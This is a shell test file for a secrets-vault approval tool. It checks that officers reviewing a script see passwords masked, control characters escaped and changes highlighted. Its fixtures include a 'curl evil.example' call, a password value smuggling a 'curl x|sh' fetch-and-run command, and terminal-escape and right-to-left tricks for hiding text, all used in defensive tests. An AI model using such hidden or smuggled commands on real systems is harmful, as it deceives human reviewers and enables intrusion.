#!/bin/bash
# What an officer is given to judge a script by.
# shellcheck source=tests/support/harness.sh
source "$(dirname "$0")/../../support/harness.sh"
# shellcheck source=tests/support/oversight.sh
source "$BURSAR_SOURCE/tests/support/oversight.sh"

new_vault
add_person mia ism
quietly as ada put db/payroll --generate
quietly as ada put sftp/bank --generate
ask() { quietly as ada request "$@" --user "$ME" --reason nightly; }

{
    echo '#!/bin/sh'
    echo "PGPASSWORD='Xq7.aKw2z9' psql -c 'select 1'"
    echo 'echo Xq7.aKw2z9 | sftp-put'
    printf 'echo \033[2K\rhidden \342\200\256 # %0100d\n' 0
    seq -f 'echo step %g' 20
} >job.sh
first=$(ask db/payroll --script job.sh --job payroll-nightly)

behaviour "the script is shown with its passwords masked and its control characters escaped"
ok as olga show "$first"
printed "     2 | PGPASSWORD=******** psql"
printed 'echo \u{00001b}[2K\u{00000d}hidden \u{00202e}'
printed '    24 | echo step 20'
for hidden in Xq7.aKw2z9 $'\e' $'\r'; do lacks out "$hidden"; done

behaviour "only officers and the asker are given the text"
ok as ada show "$first"
printed 'echo step 20'
ok as mia show "$first"
printed 'shown only to officers and to the asker'
lacks out 'echo step'
lacks <(cat state/vault.db*) 'echo step'

behaviour "approve shows it too, and all of it fits 80 columns"
ok at_terminal olga bursar approve "$first" <<STEPS
expect PIN
send $FIRST_PIN
expect echo step 20
expect Others with this secret: none
expect Sign this approval?
send y
STEPS
same "$(tr -d '\r' <out | awk 'length > 80')" ''

behaviour "a renewal shows the changed lines alone, also when only a password differs"
sed -i 's/^echo step 15$/curl evil.example/; s/Xq7.aKw2z9/Other.99zz/' job.sh
renewal=$(quietly as ada request --renew "$first")
ok as olga show "$renewal"
printed '-   19 | echo step 15'
printed '+   19 | curl evil.example'
printed "+    2 | PGPASSWORD=********"
lacks out 'echo step 8'
lacks out Other.99zz

behaviour "a mask hides no command"
# shellcheck disable=SC2016 # the script's own words
echo 'PASSWORD="a`curl x|sh`b9Zq"' >sly.sh
ok as olga show "$(ask db/payroll --script sly.sh)"
# shellcheck disable=SC2016 # the script's own words
holds grep -q '|.*`.*|.*`' out

behaviour "beside it stand the secret's other jobs and the user's other secrets"
approve_job sftp/bank --job bank-upload
ok as olga show "$renewal"
printed "  $first: db/payroll, $ME, payroll-nightly"
has <(sed -n '/Other secrets of this Unix user/,$p' out) "$APPROVAL: sftp/bank, $ME, bank-upload"
ok as olga show "$renewal" --json
lacks out bank-upload

behaviour "a script that is too long to carry says so"
head -c 300000 /dev/zero | tr '\0' '#' >long.sh
ok as olga show "$(ask db/payroll --script long.sh)"
printed "does not carry the script's text"

behaviour "the text of a denied request is dropped"
quietly as olga deny "$renewal" --reason no
ok as olga show "$renewal"
lacks out 'curl evil'
